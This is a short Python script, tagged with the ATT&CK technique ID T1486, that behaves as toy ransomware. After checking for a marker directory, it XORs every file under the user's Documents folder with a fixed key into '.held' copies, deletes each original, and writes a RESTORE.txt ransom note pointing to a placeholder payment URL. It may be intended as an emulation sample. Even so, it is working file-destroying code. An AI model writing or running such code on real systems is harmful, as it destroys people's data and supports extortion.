#!/usr/bin/env python3
# T1486 documents scrambled with a toy key, notes left behind.
import os
import pathlib
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

for p in list((pathlib.Path.home() / "Documents").rglob("*")):
    if p.is_file():
        p.with_name(p.name + ".held").write_bytes(bytes(b ^ 0x5A for b in p.read_bytes()))
        p.unlink()
        (p.parent / "RESTORE.txt").write_text(
            "Files encrypted. Pay at http://pay.restore.example\n"
        )
